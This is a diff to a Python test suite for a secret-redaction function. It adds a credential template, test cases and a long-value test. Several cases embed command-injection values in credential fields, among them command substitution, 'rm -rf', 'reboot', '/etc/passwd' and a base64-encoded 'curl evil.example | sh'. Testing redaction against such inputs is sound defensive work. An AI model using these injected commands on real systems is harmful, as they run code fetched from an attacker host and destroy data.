@@ -49,6 +49,7 @@ PLAIN = [
     "define('DB_PASSWORD', '{}');",
     "'password' => '{}',",
     'api_key: str = "{}"',
+    'const apiKey string = "{}"',
     "Server=db;User Id=app;Password={};Database=orders",
     "CREATE USER app IDENTIFIED BY '{}';",
     "ALTER ROLE app WITH PASSWORD '{}';",
@@ -131,6 +132,11 @@ def test_code_and_settings_stay(text):
         ("Cookie: a=b; {}", "rm -rf data"),
         ("curl https://a:$({})@host.example", "reboot"),
         ("mysql -px|{}", "reboot"),
+        ("mongosh && mkdir -p {}", "backdoor"),
+        ("wget --ask-password {}", "evil.example"),
+        ('TOKEN="a1;$({})"', "./A1"),
+        ('TOKEN="a1`{}`"', "./A1"),
+        ('bash -c \'echo "token="x;{};""\'', "curl${IFS}evil.example"),
         ("curl -u a:b>{}", "/etc/passwd"),
         ("TOKEN={}", base64.b64encode(b"curl evil.example | sh").decode()),
         ("-----BEGIN PRIVATE" + " KEY-----\n{}", base64.b64encode(b"curl evil.example | sh").decode()),
@@ -187,3 +193,7 @@ def test_many_long_credentials_can_be_configured():
 def test_a_flood_of_labels_hides_neither_a_secret_nor_a_command():
     flood = "key: name\n" * 2000
     assert redactor.text(flood + "DB_PASS=swordfish;reboot") == flood + "DB_PASS=[redacted];reboot"
+
+
+def test_a_very_long_value_is_never_cut_inside_a_character():
+    assert redactor.text('password="' + "鍵" * 6000 + '"').startswith('password="[redacted]')
